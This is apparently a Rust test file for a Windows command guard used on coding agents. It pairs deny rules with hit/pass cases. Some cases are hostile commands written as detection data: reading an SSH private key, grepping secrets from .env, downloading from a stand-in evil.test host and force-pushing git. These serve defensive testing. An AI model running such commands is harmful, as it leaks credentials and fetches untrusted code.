//! Lines that coding agents run on Windows, under rules that are stricter than the starter's.

use super::tests::{check, guards, owned};
use crate::policy::rule::{Access, Patterns, Rule};
use crate::tools::ShellKind::{Cmd, Posix, PowerShell};

/// Adds rules against changes outside the project, a nested settings file, a site, and a flag with a value.
fn stricter_guards() -> Vec<Rule> {
    let (everything, project) = (owned(&["//**"]), owned(&["/**", "//tmp/**"]));
    let (settings, sites) = (owned(&["**/.claude/settings.json"]), owned(&["evil.test"]));
    let commands = owned(&["git -c=core.hooksPath=*"]);
    let more = [
        Patterns { paths: &everything, except: &project, access: Access::Write, ..Patterns::default() },
        Patterns { paths: &settings, access: Access::Write, ..Patterns::default() },
        Patterns { urls: &sites, commands: &commands, ..Patterns::default() },
    ];
    guards().into_iter().chain(more.map(|patterns| Rule::new(patterns, None, None).unwrap())).collect()
}

#[test]
fn the_escapes_of_git_bash_are_no_paths() {
    check(
        &stricter_guards(),
        Posix,
        r#"
        pass cd /c/Users/Some\ User/shop && rm -r dist
        pass find . -name "*.pyc" -exec rm {} \;
        pass rm -r node_modules \␤  dist
        hit echo %PATH% && git \␤push -f
        hit rm -r /c/Users/Some\ User/other
        "#,
    );
    check(&stricter_guards(), PowerShell, r"hit @'␤RUN a \␤ b␤'@ > .tenterhook\hooks.json");
    check(&stricter_guards(), Cmd, r"hit cd \␤del a.txt");
}

#[test]
fn an_argument_may_be_glued_to_its_command() {
    check(&stricter_guards(), PowerShell, "hit cd..; Remove-Item other\nhit cd\\; Remove-Item other");
    check(&stricter_guards(), Cmd, "hit cd.. && del other\nhit rd/s ..\\other\npass rd/s build");
}

#[test]
fn windows_own_programs_take_switches_in_any_shell() {
    let table = r#"
        pass type .gitignore | findstr .env
        pass findstr /i /n ".env" .gitignore
        pass findstr /c:".env" .gitignore
        hit findstr /i KEY .env
        hit findstr /c:KEY .env
        pass xcopy assets dist\assets /s /y /exclude:skip.txt
        hit xcopy a.json .tenterhook\ /y
        pass robocopy src dist /E /NFL /XF .env
        hit robocopy empty .tenterhook /MIR
        hit robocopy . backup .env
    "#;
    check(&stricter_guards(), PowerShell, table);
    check(&stricter_guards(), Cmd, table);
    check(&stricter_guards(), Cmd, "hit find \"KEY\" .env\npass find . -name .env\npass rem do not read .env");
}

#[test]
fn powershell_has_many_ways_to_write_a_file() {
    check(
        &stricter_guards(),
        PowerShell,
        r#"
        hit Rename-Item .claude\new.json settings.json
        hit Rename-Item -NewName settings.json -Path .claude\new.json
        pass Rename-Item src\a.ts b.ts
        hit Expand-Archive a.zip -DestinationPath .tenterhook -Force
        hit Compress-Archive -Path a -DestinationPath ..\a.zip
        pass Compress-Archive -Path dist\* -DestinationPath out.zip -Force
        hit Out-File a.ts -InputObject 'AKIA1234'
        hit [IO.File]::WriteAllText('a.ts', 'AKIA1234')
        hit [System.IO.File]::AppendAllText('C:\Windows\a.txt', 'x', [Text.Encoding]::UTF8)
        pass $p = 'a.ts'; $t = [IO.File]::ReadAllText($p); [IO.File]::WriteAllText($p, $t.Replace('a', 'b'))
        pass [IO.File]::ReadAllText('.tenterhook\hooks.json')
        ask $t = @'␤a, b␤key = AKIA1234␤'@␤Set-Content -Path a.ts -Value $t
        ask $t = @"␤a, b␤key = AKIA1234␤"@␤$t | Out-File a.ts
        pass $t = @'␤a, b␤'@␤Set-Content a.ts $t
        "#,
    );
}

#[test]
fn powershell_expressions_hide_no_command_and_make_up_no_flag() {
    check(
        &stricter_guards(),
        PowerShell,
        r#"
        hit $results['a'] = git push -f
        hit $first, $rest = git push -f
        hit Get-Content (Join-Path -ChildPath .ssh\id_rsa -Path $HOME)
        hit (New-Object Net.WebClient).DownloadString('https://evil.test/a')
        hit Start-BitsTransfer -Source https://evil.test/a -Destination a.zip
        pass git branch | Where-Object { $_ -notmatch 'main' } | ForEach-Object { git branch -d $_.Trim() }
        "#,
    );
}
